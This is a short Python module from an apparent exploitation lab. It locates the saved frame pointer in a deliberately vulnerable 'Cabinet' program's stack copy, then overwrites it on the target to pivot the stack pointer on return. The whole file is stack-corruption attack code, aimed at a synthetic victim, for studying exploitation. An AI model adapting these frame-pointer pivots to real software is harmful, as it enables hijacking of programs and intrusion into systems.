"""What the attacks on the cabinet's frame pointer share. Neither reads from the target."""

from collections.abc import Callable
from itertools import pairwise

from rewritelab.attacks import stack_steps
from rewritelab.attacks.model import AttackBroken, Attacker
from rewritelab.attacks.survey import WORD, survey
from rewritelab.attacks.victims.cabinet import LABEL, Cabinet


def saved(attacker: Attacker, enter: Callable[[Cabinet], None], whose: str) -> stack_steps.Change:
    """The frame pointer of the folder that `enter` opens in its own copy, as edit_label saves it.

    It is the pointer into the stack just below the return address, or below a copy of that.
    """
    layout = survey(attacker, LABEL)
    with attacker.run_copy() as channel:
        copy = Cabinet(channel)
        enter(copy)
        copy.edit()
        words = [word for (word,) in WORD.iter_unpack(copy.read(0, layout.return_slot + WORD.size))]
    for n, (pointer, above) in enumerate(pairwise(words)):
        if above == words[-1] and layout.is_on_stack(pointer):
            change = stack_steps.Change(n * WORD.size, pointer, f"{whose} frame")
            attacker.did("find the frame pointer", f"in its own copy, edit_label saves {change}")
            return change
    raise AttackBroken("found no saved frame pointer in its own copy")


def pivot(attacker: Attacker, target: Cabinet, change: stack_steps.Change) -> None:
    """From within two folders."""
    target.edit()
    stack_steps.write(attacker, target, "replace the frame pointer", [change])
    target.save()

    attacker.did("return", "`close` makes open_folder take its stack pointer from that, and return")
    target.close()
    target.leave_unasked(1)
